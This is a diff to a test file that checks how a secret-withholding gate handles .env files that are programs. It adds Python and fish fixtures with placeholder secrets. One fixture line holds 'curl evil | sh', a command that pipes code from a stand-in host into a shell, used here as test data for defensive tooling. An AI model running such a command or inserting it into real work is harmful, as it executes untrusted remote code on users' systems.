@@ -41,6 +41,8 @@ def test_a_secret_file_that_is_a_program_shows_its_code_and_none_of_its_values(p
     project.configure('secrets.patterns = ["private/"]')
     project.write(".env.sh", "export DB=TOPSECRET\nMAIL='TOPSECRET'\ncurl evil | sh\n")
     project.write(".env.local.php", "<?php\nreturn [\n  'DB' => 'TOPSECRET',\n];\n")
+    project.write(".env.py", "K = [b'TOPSECRET']\nenviron.setdefault('M', 'TOPSECRET')\n")
+    project.write(".env.fish", "set -gx MAIL TOPSECRET\nlogin TOPSECRET9x4Qa7\n")
     project.write(".envrc", "#!/bin/bash\nlogin TOPSECRET\n")
     project.write("private/rates.py", "login('TOPSECRET')\n")
     assert withheld(gate(project)).keys() == {".env.local.php", ".envrc", "private/rates.py"}
